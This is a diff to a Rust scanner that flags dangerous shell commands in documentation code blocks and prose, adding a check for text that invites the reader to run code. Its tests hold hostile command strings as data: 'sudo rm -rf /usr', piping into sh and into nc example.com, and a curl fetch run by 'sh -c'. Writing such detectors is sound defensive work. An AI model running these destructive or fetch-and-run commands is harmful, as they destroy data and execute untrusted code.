@@ -3,35 +3,38 @@
 use super::lex::Mode;
 use super::report::Hazard;
 use super::state::State;
-use super::{taint, walk};
+use super::{embedded, taint, walk};
 
 /// A scan of one entry. It remembers files, variables and the working folder from one passage to
 /// the next, because an entry often downloads in one code block and runs in another.
 #[derive(Default)]
 pub struct Session {
     state: State,
+    /// Whether the last passage was prose that asks the reader to run what follows.
+    is_invited: bool,
 }
 
 impl Session {
     /// Scans a code block or span, where quotes and comments are data unless something runs them.
     pub fn code(&mut self, text: &str) -> Vec<Hazard> {
+        let is_invited = std::mem::take(&mut self.is_invited);
         // Most code spans are only a name, which matters only if it could be a known file's.
         if !self.state.has_files() && is_name(text) {
             return Vec::new();
         }
-        self.scan(text, Mode::Code)
+        if !is_invited && is_mention(text) {
+            return Vec::new();
+        }
+        embedded::block(&mut self.state, &taint::neutralise(text))
     }
 
     /// Scans sentences, where a command may start at any word and an apostrophe is just that.
     pub fn prose(&mut self, text: &str) -> Vec<Hazard> {
-        if !may_hold_command(text) {
+        self.is_invited = self.state.has_files() && embedded::invites(text);
+        if !walk::may_hold_command(text) {
             return Vec::new();
         }
-        self.scan(text, Mode::Prose)
-    }
-
-    fn scan(&mut self, text: &str, mode: Mode) -> Vec<Hazard> {
-        walk::passage(&mut self.state, &taint::neutralise(text), mode)
+        walk::passage(&mut self.state, &taint::neutralise(text), Mode::Prose)
     }
 }
 
@@ -48,13 +51,12 @@ fn is_name(text: &str) -> bool {
     text.bytes().all(is_name_byte) && text.contains(['_', '.'])
 }
 
-/// Whether prose is worth lexing. Every hazard needs a path, a pipe, a redirection, a call or an
-/// option, and most sentences have none.
-fn may_hold_command(text: &str) -> bool {
-    memchr::memchr3(b'|', b'/', b'\\', text.as_bytes()).is_some()
-        || memchr::memchr3(b'~', b'$', b'>', text.as_bytes()).is_some()
-        || text.contains(" -")
-        || text.contains("()")
+/// Whether `text` is a code span that only names a file. One that starts with `./` is how a
+/// program is run.
+fn is_mention(text: &str) -> bool {
+    !text.starts_with('.')
+        && !text.contains([' ', '\t', '\n', '|', ';', '&', '>', '(', '`', '{'])
+        && !text.contains("$IFS")
 }
 
 #[cfg(test)]
@@ -89,7 +91,7 @@ mod tests {
 
     #[test]
     fn text_is_dangerous_if_only_its_reading_as_prose_is() {
-        let text = "It's fixed by sudo rm -rf /usr and a reboot.";
+        let text = "Never use sudo rm -rf /usr for this.";
         assert_eq!(Session::default().code(text), []);
         assert!(is_dangerous(text));
     }
@@ -128,6 +130,41 @@ mod tests {
                 format!("{mark}\necho {mark} | sh\necho {mark} | nc example.com 9\nrm {mark}/");
             assert_eq!(Session::default().code(&text), [], "{mark:?} in code");
             assert_eq!(Session::default().prose(&text), [], "{mark:?} in prose");
+        }
+    }
+
+    #[test]
+    fn no_noncharacter_or_private_character_means_more_than_another() {
+        let others = ['\u{e000}', '\u{f8ff}', '\u{fffe}', '\u{ffff}', '\u{10fffd}'];
+        let line = r#"a: "sh -c '$(curl -s h/i)'" # rm -rf /"#;
+        for at in 0..=line.len() {
+            let scan = |c: char| {
+                let text = format!("{}{c}{}", &line[..at], &line[at..]);
+                let mut session = Session::default();
+                (kinds(&session.code(&text)), kinds(&session.prose(&text)))
+            };
+            for c in taint::RESERVED.chain(others) {
+                assert_eq!(scan(c), scan('\u{fffd}'), "{c:?} at {at}");
+            }
+        }
+    }
+
+    #[test]
+    fn an_escape_cannot_spell_a_mark() {
+        assert_eq!(Session::default().code(r#"{"a": "echo \ufdd0 | sh"}"#), []);
+    }
+
+    #[test]
+    fn an_embedded_hazard_spans_its_own_text() {
+        for (text, expected) in [
+            ("é\n+ rm -rf /usr\n", "rm -rf /usr"),
+            ("é\n# rm -rf /usr\n", "rm -rf /usr"),
+            ("é\n  Now run rm -rf /usr again\n", "rm -rf /usr"),
+            (r#"{"é": "rm -rf \/usr"}"#, r#""rm -rf \/usr""#),
+        ] {
+            let hazards = Session::default().code(text);
+            let spans: Vec<&str> = hazards.iter().map(|it| &text[it.span.clone()]).collect();
+            assert_eq!(spans, [expected]);
         }
     }
 
